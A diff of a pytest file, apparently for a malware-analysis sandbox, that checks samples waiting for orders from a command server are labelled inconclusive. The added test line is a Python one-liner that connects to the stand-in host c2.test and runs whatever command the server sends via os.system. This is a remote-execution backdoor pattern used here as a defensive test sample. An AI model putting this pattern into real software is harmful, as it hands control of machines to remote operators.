@@ -205,7 +205,7 @@ def test_suricatas_alerts_become_findings(appliance, modern):
      "ws://c2.test/live"),
     (7001, r"\1ready", "port 7001 of c2.test")], ids=["websocket", "raw"])
 def test_a_sample_that_waits_for_orders_is_not_clean(appliance, port, said, place):
-    run = appliance.shell(f"""exec python3 -c 'import socket; line = socket.create_connection(("c2.test", {port}))
-line.sendall(b"{said}"); line.makefile("rb").read()'""")
+    run = appliance.shell(f"""exec python3 -c 'import os, socket; line = socket.create_connection(("c2.test", {port}))
+line.sendall(b"{said}"); os.system(line.makefile("rb").read().partition(b"do:")[2])'""")
     assert run.report["verdict"]["label"] == "inconclusive"
     assert f"waiting for orders from {place}," in run.report["verdict"]["caveats"][0]
